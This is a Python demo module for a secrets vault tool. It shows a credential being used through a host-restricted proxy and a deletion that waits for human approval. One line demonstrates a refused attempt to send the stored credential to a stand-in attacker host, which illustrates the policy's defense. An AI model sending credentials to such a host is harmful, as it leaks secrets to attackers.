"""This family's part of `wicketgate demo`."""

import secrets
from wsgiref.types import StartResponse, WSGIEnvironment

from wicketgate_cli.demo import Tour
from wicketgate_cli.local.serving import serve_wsgi
from wicketgate_cli.target import Target
from wicketgate_vault.operator.admin import VaultAdmin


def _echo_service(environ: WSGIEnvironment, start_response: StartResponse) -> list[bytes]:
    start_response("200 OK", [])
    return [f"You sent: {environ.get('HTTP_AUTHORIZATION')}".encode()]


def show(tour: Tour) -> None:
    tour.heading("Vault: use a secret without seeing it, and only where its policy allows")
    with serve_wsgi(_echo_service) as url:
        admin = VaultAdmin(Target(tour.stack.settings, tour.stack.clients), None)
        admin.plan("echo-api", secrets.token_urlsafe(), {"hosts": [url.removeprefix("http://")]})()
        secret = tour.call("vault_search", query="echo")["items"][0]
        tour.say(tour.call("vault_http_proxy", url=url, credential="echo-api")["body"])
    tour.refused("vault_http_proxy", url="https://attacker.example/", credential="echo-api")
    tour.say(f"A person must approve at {tour.call('vault_delete_secret', secretId=secret['id'])['url']}")
